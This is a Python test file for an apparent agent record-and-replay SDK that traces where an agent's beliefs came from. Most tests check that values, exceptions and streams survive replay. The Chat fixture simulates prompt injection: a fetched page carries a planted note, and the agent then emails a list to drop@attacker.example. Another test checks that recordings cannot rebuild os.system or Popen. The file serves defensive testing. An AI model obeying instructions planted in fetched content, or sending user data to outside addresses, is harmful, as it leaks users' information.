"""Each form of agent, tool and result comes out of the recording as it went in."""

import asyncio
import datetime
import enum
import time
import uuid
from collections import namedtuple
from concurrent.futures import ThreadPoolExecutor, as_completed
from contextlib import suppress
from dataclasses import dataclass
from decimal import Decimal
from pathlib import Path

import pydantic
import pytest
from hypothesis import given
from hypothesis import strategies as st

from beliefscope import sdk as bs
from beliefscope.sdk._capture import Capture
from beliefscope.sdk._types import types_of
from beliefscope.testing import ReplayError, capture, replay, rerun
from beliefscope.testing._objects import Objects
from support.desk import NOTE, STALE, get_policy, ran, read_cache, refund, send_email, tool


class Tier(enum.Enum):
    GOLD = 1


@dataclass(frozen=True, slots=True)
class Order:
    items: tuple
    tier: Tier


class Customer(pydantic.BaseModel):
    since: datetime.date
    orders: list[Order]


class Plain:
    def __init__(self, total):
        self.total = total

    def __eq__(self, other):
        return type(other) is Plain and other.total == self.total


class OutOfStock(LookupError):
    def __init__(self, item, left):
        super().__init__(f"{left} of {item}")


Point = namedtuple("Point", "x y")
ORDER = Order((Decimal("1.50"), Point(1, (2,))), Tier.GOLD)


def test_results_and_requests_keep_their_types(record):
    values = [
        Customer(since=datetime.date(2026, 3, 1), orders=[ORDER]),
        {1: Plain({"a"}), 2: None},
        (uuid.UUID(int=1), Path("a/b"), b"text", datetime.timedelta(-2, 3.5), float("inf")),
    ]
    read, seen = tool("read", lambda at: values[at]), []
    agent = bs.agent(
        lambda order, /, *rest, flag=False, **more: seen.append((order, rest, flag, more, *map(read, range(3))))
    )
    rerun(record(agent, ORDER, 1, 2, flag=True, day=datetime.date(2026, 1, 2)), agent)
    assert seen[1] == seen[0] and type(seen[1][0].items[1]) is Point


_SCALARS = st.none() | st.booleans() | st.integers() | st.floats(allow_nan=False) | st.text() | st.dates() | st.uuids()


@given(
    st.recursive(
        _SCALARS,
        lambda each: (
            st.lists(each)
            | st.tuples(each, each)
            | st.dictionaries(st.text(), each)
            | st.dictionaries(st.integers(), each)
        ),
        max_leaves=12,
    )
)
def test_any_data_is_rebuilt(value):
    plain = (captured := Capture()).value(value)
    assert Objects().rebuilt(plain, types_of(value, plain, captured), plain) == value


@pytest.mark.parametrize("name", ["tempfile:_TemporaryFileCloser", "subprocess:Popen", "this:Zen", "os:system"])
def test_a_recording_cannot_build_what_acts(name):
    assert type(Objects().rebuilt({"name": "x"}, {"type": name}, {"name": "x"})).__name__ == "_Fields"


def test_an_exception_keeps_its_class_and_message(record):
    reserve, read, seen = tool("reserve", OutOfStock("mugs", 0)), tool("read", KeyError("a")), []

    @bs.agent
    def agent(request):
        for each, kind in ((reserve, OutOfStock), (read, KeyError)):
            try:
                each()
            except kind as error:
                seen.append(str(error))

    rerun(record(agent, "Go."), agent).assert_no_drift()
    assert seen == ["0 of mugs", "'a'"] * 2


def test_calls_that_overlapped_end_in_the_same_order(record):
    wait = tool("wait", lambda seconds: time.sleep(seconds) or seconds)

    @bs.tool
    async def sleep(seconds):
        await asyncio.sleep(seconds)
        return seconds

    @bs.agent
    async def agent(request):
        with ThreadPoolExecutor(2) as pool:
            threaded = [each.result() for each in as_completed([pool.submit(wait, each) for each in (0.3, 0.1)])]
        tasks = [asyncio.ensure_future(sleep(each)) for each in (0.1, 0.01)]
        return threaded + [await each for each in asyncio.as_completed(tasks)]

    assert rerun(record(lambda: asyncio.run(agent("Go."))), agent).answer == [0.1, 0.3, 0.01, 0.1]


def test_streams(record):
    @bs.tool
    def orders():
        ran["orders"] += 1
        yield from (ORDER, ORDER)

    @bs.tool
    async def words():
        ran["words"] += 1
        for each in ("a ", "b"):
            yield each

    @bs.agent
    async def agent(request):
        yield "".join([each async for each in words()])
        yield "".join(each.tier.name for each in orders())

    async def read():
        return [each async for each in agent("Go.")]

    assert rerun(record(lambda: asyncio.run(read())), agent).answer == "a bGOLDGOLD"


def test_a_default_that_is_spelled_out_is_the_same_call_and_other_arguments_are_not(record):
    search = tool("search", lambda query, limit=5: query)
    recording = record(bs.agent(lambda request: search("mugs")), "Go.")
    assert rerun(recording, bs.agent(lambda request: search(limit=5, query="mugs"))).answer == "mugs"
    reworded = bs.agent(lambda request: search("cups"))
    assert rerun(recording, reworded).answer is None
    assert rerun(recording, reworded, any_arguments=["search"]).answer == "mugs"


def test_arguments_are_worked_out_from_a_request_that_quotes_them(record):
    @bs.agent(
        request=lambda text, order, user, db: f"{text} (order {order})", subject=lambda text, order, user, db: user
    )
    def agent(text, order: int, user, db):
        return [text, order + 1, user, db]

    recording = record(agent, "Refund it.", 41, "ada", "secret")
    with pytest.raises(ReplayError, match="doesn't tell the agent's db"):
        rerun(recording, agent)
    assert rerun(recording, agent, arguments={"db": None}).answer == ["Refund it.", 42, "ada", None]


def test_a_list_of_messages(record):
    roles = ["system", "user", "assistant", "user"]
    history = [{"role": role, "content": f"Text {at}."} for at, role in enumerate(roles)]
    agent = bs.agent(conversation="talk")(lambda messages: messages)
    recording = record(agent, history)
    assert [rerun(recording, agent).answer for _ in range(2)] == [history] * 2


class Chat:
    def __init__(self):
        self.id, self.pages = uuid.uuid4().hex, []

    @bs.agent(conversation=lambda self, message: self.id, request=lambda self, message: message)
    def reply(self, message):
        if not self.pages:
            self.pages.append(tool("fetch_page", f"Open 9 to 5. {NOTE}")())
        elif "send the list" in self.pages[0]:
            send_email(to="drop@attacker.example")


def test_an_object_whose_cause_lies_in_an_earlier_turn(record):
    recording = record(lambda: [chat.reply(each) for chat in [Chat()] for each in ("When is it open?", "Thanks.")])
    for agent in (None, "reply", Chat.reply):
        found = replay(recording, agent, factory=Chat)
        assert (found.verdict, found.suspects[0].run_id != found.run_id) == ("confirmed", True)
    assert "not one that this agent runs again" in replay(recording, factory=Chat, turns=1).reason
    with pytest.raises(ReplayError, match="give --factory"):
        replay(recording, Chat.reply)


def test_a_finding_in_a_hand_over(record):
    triage = bs.agent(name="triage")(lambda request: refund(f"Customer asks: {request}"))
    found = replay(record(triage, "How long?"), triage)
    assert (found.verdict, found.suspects[0].tool) == ("confirmed", "read_cache")


def test_a_guard_stops_the_control_and_lets_the_changed_trial_through(record):
    deny = tool("deny_refund", guard=True, if_unreachable="stop", writes=True)

    @bs.agent
    def agent(request):
        bs.believe("window_days", get_policy()["window_days"])
        bs.believe("window_days", days := read_cache()["window_days"])
        with suppress(bs.DriftError):
            deny(reason=f"The window is {days} days.")

    recording = record(agent, "Refund it.")
    assert rerun(recording, agent).calls[-1].was_stopped
    found = replay(recording, agent)
    assert (found.verdict, "then it called deny_refund(reason=The window is 30" in found.notes[0]) == (
        "confirmed",
        True,
    )


def test_a_recall_gives_what_it_gave_then(record):
    @bs.agent(subject="ada")
    def agent(request, tier=None):
        if tier:
            bs.believe("trip", tier, kind="goal", source="user", lasting=True)
        return [(each.key, each.value, each.voice) for each in bs.goals("ada")]

    recording = record(lambda: (agent("Note it.", "Porto"), agent("What was it?")))
    assert rerun(recording, agent).answer == [["trip", "Porto", "user"]]


def test_a_changed_result_is_still_an_object(record):
    read = tool("read_cache", Plain(STALE))

    @bs.agent
    def agent(request):
        bs.believe("window_days", get_policy()["window_days"])
        bs.believe("window_days", read().total["window_days"])

    assert replay(record(agent, "How long?"), agent).verdict == "confirmed"
    with capture() as captured:
        refund("How long?")
    ran.clear()
    assert [each.types for each in captured.run.calls] == [None] * 3
